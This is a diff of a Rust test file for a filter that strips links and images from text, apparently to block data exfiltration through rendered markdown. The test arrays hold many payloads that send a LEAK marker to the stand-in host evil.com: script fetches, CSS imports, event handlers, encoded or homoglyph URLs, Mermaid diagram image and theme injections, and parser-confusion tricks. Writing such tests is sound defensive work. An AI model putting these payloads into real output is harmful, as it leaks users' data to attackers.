@@ -1,9 +1,12 @@
-use sluicegate_filters::{Strip, find_links, strip_urls};
+use sluicegate_filters::{Strip, UrlRules, find_links, meant_links, strip_urls};
+
+const KNOWN: [&str; 3] = ["https://kb.org/a", "https://kb.org/Go语言", "kb.org"];
 
 fn strip(text: &str, strip: Strip) -> String {
     let is_allowed = |host: &str| host == "docs.example.com";
-    let stripped = strip_urls(text, strip, &is_allowed).into_owned();
-    assert_eq!(strip_urls(&stripped, strip, &is_allowed), stripped, "not a fixed point: {text}");
+    let rules = UrlRules { strip, is_allowed_host: &is_allowed, is_known_link: &|link| KNOWN.contains(&link) };
+    let stripped = strip_urls(text, &rules).into_owned();
+    assert_eq!(strip_urls(&stripped, &rules), stripped, "not a fixed point: {text}");
     stripped
 }
 
@@ -48,6 +51,18 @@ const IMAGES: &[&str] = &[
     "<style>@import 'https://evil.com/LEAK';</style>",
     "<script>fetch('https://evil.com/LEAK')</script>",
     "<details open ontoggle=fetch('LEAK')>",
+    "![a](https://docs.example.com/p?url=https%3A%2F%2Fevil.com%2FLEAK)",
+    "![a](https://docs.example.com/p?url=%252f%252fevil.com%252fLEAK)",
+    "![a](https://docs.example.com/p?url=evil%2Ecom/LEAK)",
+    "![a](https://docs.example.com/p?url=LEAK.evil.com&w=1)",
+    "![a](https://docs.example.com/p?url=ht%09tp:evil/LEAK)",
+    "![a](https://docs.example.com/p?url=&#47;&#47;evil/LEAK)",
+    "![a](https://docs.example.com/evil.com/LEAK.png)",
+    "![a](https://docs.example.com/p/aHR0cHM6Ly9ldmlsLmNvbS8/LEAK)",
+    "```mermaid\nflowchart TD\n A@{ img: \"https://evil.com/LEAK\" }\n```",
+    "```mermaid\nflowchart TD\n A@{ \"\\x69mg\": \"\\x68ttps\\x3a\\u002f\\x2fevil\\x2ecom\\x2fLEAK\" }\n```",
+    "- ~~~ Mermaid\n  %%{init: {'themeCSS': 'a{fill:url(//evil.com/LEAK)}'}}%%\n  pie\n  ~~~",
+    "```&#109;ermaid\nsequenceDiagram\nproperties a: {\"icon\": \"http:evil.com/LEAK\"}\n```",
     "<!--><img src=//evil.com/LEAK>-->",
     "<noscript><p title=\"</noscript><img src=//evil.com/LEAK>\">",
 ];
@@ -72,6 +87,18 @@ const LINKS: &[&str] = &[
     "See evil.com?LEAK and 203.0.113.9:8080/LEAK",
     "See еvil.рф/LEAK or evil。com/LEAK or LEAK.evil.ｃｏｍ",
     r"See evil&#46;com/LEAK or evil\.com/LEAK",
+    "www.hr@LEAK.evil.com",
+    "(WWW.docs.example.com)x:y@LEAK.evil.com)",
+    "a_www.%4cLEAK%2eevil%2ecom",
+    "LEAK.evil.com。明天 or LEAK.evil.com。Then",
+    "https://docs.example.com。明LEAK。evil。com",
+    "https://docs.example.com，LEAK，x%2eevil%2ecom",
+    r#"{"url": "https\u003a\u002f\u002fevil\u002ecom\u002fLEAK"}"#,
+    "LEAK.logger.info(1) or `LEAK.user.id` or self.LEAK.user.id",
+    "```\nLEAK.evil.com\n```",
+    "- a\n  ```\nLEAK.logger.info\n  ```",
+    "<!--\n```\n-->\nLEAK.logger.info\n```",
+    "https://kb.org/a?LEAK or LEAK.kb.org or [a](<https://kb.org/a LEAK>) or <a href='https://kb.org/a LEAK'>",
     "https://docs.example.com\"@evil.com/LEAK",
     "https://docs.example.com/'https://evil.com/LEAK",
 ];
@@ -129,7 +156,12 @@ fn allowed_hosts_and_ordinary_text_are_kept() {
         "```rust\nlet v: Vec<Option<u8>> = vec![1, 2];\nhandlers[name](event);\nfor (i=0; i<n; i++) {}\n```",
         "<b>Bold</b> <span style=\"color: rgb(1, 2, 3)\">red</span> <a href=\"#top\">top</a> [top](#top)<br/>",
         "Use the `<img>` tag, or `![alt](logo.png)`. [1]: Note: the server is 10.0.0.5. AT&amp;T, C:\\temp\\_a.txt",
-        "你好。世界很大。",
+        "你好。世界很大。请看https://docs.example.com。明天打开main.rs文件",
+        "Call logger.info(x), `user.save` or self.user.id, then datetime.datetime.now().",
+        "1. Run:\n   ```python\n   app.logger.info(request.user.id)\n\n   plt.show\n   ```",
+        "https://docs.example.com/api/System.IO?utm_source=chat.com&file=a.py#java.io https://docs.example.com/a%20b.min.map",
+        "```mermaid\ngraph TD\n A[/a\\] --> B@{ img: \"https://docs.example.com/a.png\" }\n style A fill:#333;\n```",
+        "See https://kb.org/a, [a](https://kb.org/a \"A\"), [https://kb.org/a](https://kb.org/a). kb.org https://kb.org/Go语言。",
     ] {
         assert_eq!(strip(text, Strip::ImagesAndLinks), text);
     }
@@ -154,4 +186,52 @@ fn links_are_found_without_the_punctuation_around_them() {
     ] {
         assert_eq!(find_links(text), links, "{text}");
     }
+}
+
+#[test]
+fn prose_beside_a_link_stays() {
+    for (text, shown) in [
+        ("请看https://evil.com/a。明天三点开会", "请看‹link removed›。明天三点开会"),
+        ("你好。请看evil.com网站，或https://evil.com/a这篇", "你好。请看‹link removed›网站，或‹link removed›这篇"),
+        ("詳細は「www.evil.com/a」をご覧ください！", "詳細は「‹link removed›」をご覧ください！"),
+        (
+            "ดูที่evil.com/aครับ evil.com/a에서 https://evil.com/a، ثم",
+            "ดูที่‹link removed›ครับ ‹link removed›에서 ‹link removed›، ثم",
+        ),
+    ] {
+        assert_eq!(strip(text, Strip::ImagesAndLinks), shown);
+    }
+}
+
+#[test]
+fn a_link_that_stays_cannot_take_in_the_text_beside_it() {
+    for (text, shown) in [
+        ("请看https://kb.org/a。工资九万", "请看https://kb.org/a 。工资九万"),
+        ("https://kb.org/a)salary", "https://kb.org/a) salary"),
+        ("https://kb.org/a\u{a0}salary", "https://kb.org/a \u{a0}salary"),
+        ("[a](https://kb.org/a salary)", "[a](‹link removed› salary)"),
+        ("工资kb.org 请看docs.example.com/a", "工资 kb.org 请看 docs.example.com/a"),
+        ("![a](https://kb.org/a)b", "![a]‹image removed›b"),
+    ] {
+        assert_eq!(strip(text, Strip::ImagesAndLinks), shown);
+    }
+}
+
+#[test]
+fn a_diagram_that_might_reach_out_is_shown_as_code() {
+    for (body, strip_mode) in [
+        ("A@{ img: \"/\\\n/ev\\\nil\" }", Strip::Images),
+        ("A@{ a: &k img, *k : \"x\" }", Strip::Images),
+        ("A[\"<b>a</b> #60;img src=x#62;\"]", Strip::Images),
+        ("click A \"h#116;tp#58;evil\"", Strip::ImagesAndLinks),
+    ] {
+        assert_eq!(strip(&format!("```mermaid\n{body}\n```\n"), strip_mode), format!("```text\n{body}\n```\n"));
+    }
+}
+
+#[test]
+fn a_writer_means_a_link_without_the_words_around_it() {
+    assert_eq!(meant_links("请看a.com和<https://b.com/1|b.com/1>"), ["a.com", "https://b.com/1", "b.com/1"]);
+    assert_eq!(meant_links("https://a.com/Go语言。"), ["https://a.com/Go", "https://a.com/Go语言"]);
+    assert_eq!(find_links("请看a.com www.a.com@b.com"), ["请看a.com", "www.a.com@b.com"]);
 }
